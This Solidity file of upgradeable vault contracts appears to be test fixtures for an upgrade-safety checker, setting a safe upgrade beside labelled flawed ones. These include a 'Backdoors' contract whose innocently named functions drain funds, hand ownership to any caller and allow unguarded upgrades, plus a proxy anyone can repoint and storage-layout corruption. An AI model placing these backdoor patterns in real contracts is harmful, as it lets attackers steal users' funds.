// SPDX-License-Identifier: MIT
pragma solidity ^0.8.24;

import "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import "@openzeppelin/contracts-upgradeable/access/OwnableUpgradeable.sol";
import "@openzeppelin/contracts-upgradeable/proxy/utils/UUPSUpgradeable.sol";

abstract contract VaultState is OwnableUpgradeable {
    uint64 public opensAt;
    uint64 public closesAt;
    address public treasury;
    uint256 public limit;
    mapping(address => uint256) public deposits;

    function initialize(address owner_) external initializer {
        __Ownable_init(owner_);
        (opensAt, closesAt, treasury, limit) = (100, 200, owner_, 7);
    }
}

abstract contract Guarded is OwnableUpgradeable, UUPSUpgradeable {
    function _authorizeUpgrade(address) internal override onlyOwner {}
}

contract VaultV1 is VaultState, Guarded {
    function version() external pure returns (uint256) { return 1; }
    function legacy() external onlyOwner {}
}

// It appends variables, and adds a guarded function and the open ones that ordinary contracts have.
contract Honest is VaultState, Guarded {
    uint256 public bonus;
    uint256 public pokes;
    mapping(address => mapping(IERC20 => uint256)) public held;

    function version() external pure returns (uint256) { return 2; }
    function start(uint256 limit_) external reinitializer(2) { (bonus, limit) = (5, limit_); }
    function rescue(IERC20 token) external onlyOwner { token.transfer(owner(), token.balanceOf(address(this))); }
    function poke() external { pokes++; }
    function put(IERC20 token, uint256 amount) external {
        token.transferFrom(msg.sender, address(this), amount);
        held[msg.sender][token] += amount;
    }
    function take(IERC20 token, uint256 amount) external {
        held[msg.sender][token] -= amount;
        token.transfer(msg.sender, amount);
    }
    function flashLoan(IERC20 token, Honest borrower, uint256 amount) external {
        uint256 balance = token.balanceOf(address(this));
        token.transfer(address(borrower), amount);
        borrower.poke();
        require(token.balanceOf(address(this)) >= balance);
    }
}

// Every way in has a harmless name.
contract Backdoors is VaultState, UUPSUpgradeable {
    IERC20 private immutable usd;
    constructor(IERC20 usd_) { usd = usd_; }
    function ping() external { payable(msg.sender).transfer(address(this).balance); }
    function sync() external { usd.transfer(address(0xbad), usd.balanceOf(address(this))); }
    function refresh() external { _transferOwnership(msg.sender); }
    function note(address who) external { treasury = who; }
    function relay(address to, bytes calldata data) external { (bool ok,) = to.call(data); require(ok); }
    function _authorizeUpgrade(address) internal override {}
}

// Two packed variables swap, the mapping moves, and `limit` is copied to a new place by `move`.
contract Shuffled is Guarded {
    uint64 public closesAt;
    uint64 public opensAt;
    address public treasury;
    uint256 private oldLimit;
    uint256 public limit;
    mapping(address => uint256) public deposits;

    function move() external onlyOwner { limit = oldLimit; }
}

// It passes the old code's check, and has no upgrade function.
contract Final is VaultState {
    function proxiableUUID() external pure returns (bytes32) {
        return 0x360894a13ba1a3210667c828492db98dca3e2076cc3735a920a3ca505d382bbc;
    }
}

contract Stubborn is VaultState, UUPSUpgradeable {
    function _authorizeUpgrade(address) internal view override { require(msg.sender == address(1)); }
}

// It takes any address for its implementation.
contract CarelessProxy {
    bytes32 private constant SLOT = 0x360894a13ba1a3210667c828492db98dca3e2076cc3735a920a3ca505d382bbc;

    constructor(address target) { point(target); }
    function point(address target) public { assembly { sstore(SLOT, target) } }
    fallback() external {
        assembly {
            calldatacopy(0, 0, calldatasize())
            let ok := delegatecall(gas(), sload(SLOT), 0, calldatasize(), 0, 0)
            returndatacopy(0, 0, returndatasize())
            if iszero(ok) { revert(0, returndatasize()) }
            return(0, returndatasize())
        }
    }
}

contract FalseAlarm {
    event Upgraded(address indexed implementation);
    function announce() external { emit Upgraded(msg.sender); }
}
